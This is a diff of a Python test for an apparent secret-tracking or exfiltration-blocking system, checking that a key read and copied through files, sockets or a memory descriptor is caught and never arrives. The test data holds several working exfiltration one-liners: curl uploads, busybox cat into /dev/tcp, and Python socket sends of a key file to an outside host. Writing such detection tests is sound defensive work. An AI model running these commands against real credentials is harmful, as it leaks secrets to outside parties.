@@ -49,7 +49,7 @@ class Routes(Scenario):
     def test_a_secret_is_followed_through_every_kind_of_copy(self):
         tcp, udp = self.keep(Listener()), self.keep(DatagramListener())
         upload = f"curl -s --data-binary @- {tcp.url}"
-        self.each_script(
+        self.each_leak(
             {
                 "sendfile": f"busybox cat {KEY} | base64 > a; {upload} < a",
                 "sendfile-to-socket": f"busybox cat {KEY} > /dev/tcp/{ELSEWHERE}/{tcp.port}",
@@ -68,10 +68,9 @@ socket.create_connection(('{ELSEWHERE}', {tcp.port})).send(ours.recv(999))" """,
                 "shared-descriptor": f"""{PYTHON} "import os, socket, subprocess; fd = os.memfd_create('e')
 subprocess.run(['cat', '{KEY}'], stdout=fd); data = os.pread(fd, 999, 0); os.close(fd)
 socket.create_connection(('{ELSEWHERE}', {tcp.port})).send(data)" """,
-            },
-            "exfiltration",
-            "high",
+            }
         )
+        self.assertEqual((tcp.received, udp.received), (b"", b""))
         self.assertEqual(self.world.report()["coverage"]["gaps"], [])
 
     def test_a_process_that_only_shares_a_log_with_a_secrets_reader_has_no_secret(self):
